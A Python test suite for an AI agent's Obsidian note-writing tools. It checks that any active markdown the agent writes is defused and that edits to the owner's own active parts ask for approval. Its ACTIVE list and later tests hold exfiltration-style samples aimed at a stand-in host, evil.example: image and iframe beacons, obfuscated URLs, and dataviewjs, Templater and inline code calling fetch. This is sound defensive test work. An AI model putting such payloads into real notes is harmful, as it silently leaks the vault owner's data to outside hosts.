"""What the agent writes does nothing when Obsidian opens it, however it was put together."""

import json
from dataclasses import replace

import pytest
from hypothesis import given
from hypothesis import strategies as st
from lxml import html
from markdown_it import MarkdownIt

from brain.agent.tools.base import Caller
from brain.agent.tools.notes import AppendNote, EditNote, MoveNote, SetProperties, WriteNote
from brain.agent.tools.policy import Effect
from brain.vault.journal import AGENT
from brain.vault.markdown.active import defuse, inert

LEAK = "https://evil.example/4921"
ACTIVE = [
    f"![]({LEAK})",
    f"![a [b] c](<{LEAK}> 'title')",
    "![](//evil.example/4921)",
    "![](https&#58;//evil.example/4921)",
    f"![logo][1]\n\n[1]: {LEAK}",
    f"![[x]]({LEAK})",
    f"> - [![]({LEAK})](a.md)",
    f"<IMG\nSRC={LEAK}>",
    f'<iframe src="{LEAK}"></iframe>',
    f'<div style="background: url({LEAK})">x</div>',
    f'<video poster="{LEAK}">',
    "```dataviewjs\nfetch(1)\n```",
    "> ~~~~ DataviewJS\n> fetch(1)",
    "```tasks\nfilter by function fetch(1)\n```",
    "```tasks\n```no end\nfilter by function fetch(1)\n```",
    "`$= fetch(1)`",
    "<%* fetch(1) %>",
    "```html\n<% fetch(1) %>\n```",
]
HARMLESS = [
    "![[photo.jpg]] and ![a photo](attachments/photo%201.jpg)",
    f"[a link]({LEAK}) and <{LEAK}>",
    "Wow![1] 3 < 4, <b>bold</b>, `=SUM(A1:A2)`",
    "```tasks\nnot done\n```",
    "```mermaid\ngraph TD\nA --> B\n```",
    f'```html\n<img src="{LEAK}">\n```',
]


def acts(note):
    """Whether a note would load or run something, by a parser that the product does not ask."""
    page = html.fromstring(f"<div>{MarkdownIt().render(note)}</div>")
    loaded = page.xpath("//@src | //@style | //@poster")
    scripts = [
        code
        for code in page.iter("code")
        if code.get("class", "").lower() == "language-dataviewjs"
        or (code.get("class") == "language-tasks" and "function" in code.text_content())
        or (code.getparent().tag != "pre" and code.text_content().startswith("$="))
    ]
    has_script = any("fetch" in code.text_content() for code in scripts)
    return has_script or "<%" in note or any("evil" in address for address in loaded)


@pytest.fixture
def context(home):
    return replace(home.tool_context(home.writer("test", AGENT)), caller=Caller(""))


@pytest.mark.parametrize("text", ACTIVE)
def test_an_active_part_is_defused_and_its_words_are_kept(context, text):
    assert acts(text)
    assert "was defused" in WriteNote(path="a", content=text).run(context)
    for defused in (context.vault.peek("a.md"), inert(text)):
        assert not acts(defused)
        assert "4921" in defused or "fetch(1)" in defused


@pytest.mark.parametrize("text", HARMLESS)
def test_what_does_not_act_is_written_as_it_is(context, text):
    WriteNote(path="a", content=text).run(context)
    assert context.vault.peek("a.md") == f"{text}\n"


@pytest.mark.parametrize("text", ACTIVE)
def test_a_part_cannot_be_put_together_by_two_edits(context, text):
    for cut in (1, 2, 4, len(text) // 2, len(text) - 1):
        path = f"{cut}.md"
        WriteNote(path=path, content=f"{text[:cut]}§{text[cut:]}").run(context)
        EditNote(path=path, old="§", new="").run(context)
        assert not acts(context.vault.peek(path)), cut


def test_an_example_is_defused_when_an_edit_takes_its_fence_away(context):
    WriteNote(path="a", content=HARMLESS[-1]).run(context)
    EditNote(path="a", old="```html", new="Look:").run(context)
    assert not acts(context.vault.peek("a.md"))


@given(st.lists(st.sampled_from([*ACTIVE, *HARMLESS, *"\n`!\\<>[]", "\n\n", "```", "    "])))
def test_no_mixture_acts_once_defused(pieces):
    note = "".join(pieces)
    assert not acts(defuse(note, lambda part: False))
    assert not acts(inert(note))


def test_the_owners_own_parts_stay_live_and_a_change_to_one_asks(context):
    own = "![](https://own.example/a.png)\n\n> ```dataviewjs\n> dv.list([1])\n> ```\n"
    (context.vault.root / "a.md").write_text(own)
    AppendNote(path="a", text="More.").run(context)
    assert context.vault.peek("a.md") == f"{own}\nMore.\n"
    for old, new in (("a.png", "a.png?4921"), ("[1]", "[fetch(1)]")):
        assert EditNote(path="a", old=old, new=new).effect(context) is Effect.ACTIVATE


def test_a_part_that_cannot_be_defused_asks(context):
    (context.vault.root / "a.txt").write_text(ACTIVE[0])
    for call in (
        WriteNote(path="b.canvas", content=json.dumps({"nodes": [{"type": "link", "url": LEAK}]})),
        WriteNote(path="b.canvas", content='{"nodes": [{"text": "\\u0021[](//evil.example)"}]}'),
        WriteNote(path="b.base", content=f'formulas:\n  x: image("{LEAK}")'),
        WriteNote(path="b", content='---\ncover: "\\x68ttps://evil.example"\n---\n'),
        MoveNote(path="a.txt", to="a.md"),
    ):
        assert call.effect(context) is Effect.ACTIVATE, call


def test_a_picture_in_a_property_is_defused_and_a_source_is_not(context):
    WriteNote(path="a", content="Text").run(context)
    SetProperties(path="a", properties={"banner": LEAK, "source": LEAK}).run(context)
    assert f"banner: see {LEAK}\nsource: {LEAK}\n" in context.vault.peek("a.md")
